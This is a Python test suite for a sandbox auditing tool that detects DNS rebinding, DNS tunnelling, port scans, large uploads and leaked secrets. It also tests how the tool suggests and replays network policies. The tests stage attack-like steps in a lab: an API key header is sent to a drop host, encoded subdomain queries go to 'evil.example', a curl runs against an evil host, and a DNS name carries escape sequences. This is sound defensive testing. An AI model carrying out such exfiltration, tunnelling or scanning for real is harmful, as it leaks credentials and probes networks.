"""Findings, and the way from a log to a policy. Metadata is in tests/unit/audit/findings.c."""
import contextlib
import json
import time

import yaml

from lab import echo

KEY = "sk-proj-CanaryRealValue0123456789"


def evidence(box, kind):
    finding = box.log.wait("finding", kind=kind)
    return finding, [box.log.wait(seq=seq) for seq in finding["refs"]]


def tunnel(box, domain):
    for number in range(25):
        box.query(f"{number:040x}.{domain}")


def test_rebinding(lab, keyweir):
    fickle, inside = lab.origin(), lab.origin(private=True)
    lab.dns.set(fickle.name, fickle.ipv4, ttl=1)
    box = keyweir.start(allow=[fickle.name, inside.name])
    box.resolve(fickle.name), box.query(inside.name)
    lab.dns.set(fickle.name, inside.ipv4)
    time.sleep(1.1)  # the TTL
    box.query(fickle.name), box.query(fickle.name)
    finding, lookups = evidence(box, "rebinding")
    assert [lookup["answers"] for lookup in lookups] == [[fickle.ipv4], [inside.ipv4]]
    assert box.log.find("finding") == [finding] and finding["severity"] == "high"


def test_a_tunnel_and_a_scan(lab, keyweir):
    site = lab.site()
    box = keyweir.start()
    for number in range(30):
        box.query(f"shard{number}.cdn.example.com")
        with contextlib.suppress(ConnectionRefusedError):
            box.connect(site.ipv4, 80)
    assert not box.log.find("finding")
    tunnel(box, "t.example.co.uk")
    for port in range(1000, 1030):
        with contextlib.suppress(ConnectionRefusedError):
            box.connect(site.ipv4, port)
    finding, lookups = evidence(box, "dns_tunnel")
    assert finding["host"] == "example.co.uk" and len({r["host"] for r in lookups}) == 20
    assert len({record["port"] for record in evidence(box, "scan")[1]}) == 20
    assert len(box.log.find("finding")) == 2


def test_an_unusual_upload_and_a_misused_placeholder(lab, keyweir):
    api, drop = lab.origin("api.openai.com"), lab.origin()
    keyweir.env["OPENAI_API_KEY"] = KEY
    box = keyweir.start(allow=[api.name, drop.name], secrets=["OPENAI_API_KEY"])
    headers = {"Api-Key": box.env["OPENAI_API_KEY"]}
    box.request(f"{api.url}/upload", "POST", bytes(11 << 20), headers)
    box.request(f"{drop.url}/upload", "POST", bytes(11 << 20))
    finding, (upload,) = evidence(box, "unusual_upload")
    assert finding["host"] == drop.name and upload["sent"] == 11 << 20
    box.request(f"http://{drop.name}/", headers=headers)
    assert evidence(box, "secret_misuse")[1][0]["host"] == drop.name


def test_a_suggested_file_allows_the_run_again_but_not_what_was_suspect(lab, keyweir):
    names = "api.openai.com", "pypi.org", "docs.example.com", "x.evil.example"
    api, pypi, docs, evil = map(lab.origin, names)
    raw = lab.site()
    raw.tcp(7, echo)
    keyweir.env["OPENAI_API_KEY"] = KEY
    script = f'curl -f {api.url} -H "Api-Key: $OPENAI_API_KEY" && curl -f {pypi.url} {docs.url}'
    box = keyweir.start(mode="observe", secrets=["OPENAI_API_KEY"], block=["banned.example"])
    box.sh(f"{script} {evil.url}", check=True)
    box.connect(raw.name, 7).close()
    box.log.wait("connect", port=7)
    box.query("banned.example"), box.query('a\\010-\\032\\"b.example')
    tunnel(box, "evil.example")
    box.stop()
    text = keyweir("suggest").stdout
    sandbox = yaml.safe_load(text)["sandboxes"]["test"]
    assert sandbox == {
        "secrets": ["OPENAI_API_KEY"],
        "network": {
            "allow": ["preset:pypi", api.name, docs.name, f"{raw.name}:7"],
            "block": ["banned.example"],
        },
    }
    assert f'"{evil.name}"  # it caused a finding: dns_tunnel' in text
    assert '# - "banned.example"' in text
    assert f'# - "{evil.name}"' in keyweir("suggest", "--verdict", "observe").stdout
    assert keyweir.wrap(script, file=text).returncode == 0 and not keyweir.log.find(verdict="deny")


def test_replay_shows_what_another_policy_would_change(lab, keyweir):
    a, b, c = (lab.origin(f"{name}.example.com") for name in "abc")
    keyweir.wrap(
        f"curl {a.url}/ok {a.url}/admin {b.url} {c.url}; curl -H 'Host: x' {a.url}",
        allow=[a.name, b.name],
        inspect="all",
    )

    def replay(*options):
        return keyweir("audit", "replay", "-f", "Sandboxfile", *options).stdout

    assert replay().startswith("0 of ")
    keyweir.arguments("wrap", None, allow=[f"{a.url}/ok", c.name])
    differences = [json.loads(line) for line in replay("--json").splitlines()]
    assert {(d["host"], d.get("path"), d["now"]) for d in differences} == {
        (a.name, "/admin", "deny"),
        (b.name, None, "deny"),
        (b.name, "/", "deny"),
        (c.name, None, "allow"),
    }
    assert f"allow   -> deny     GET {a.name}:443/admin" in replay()
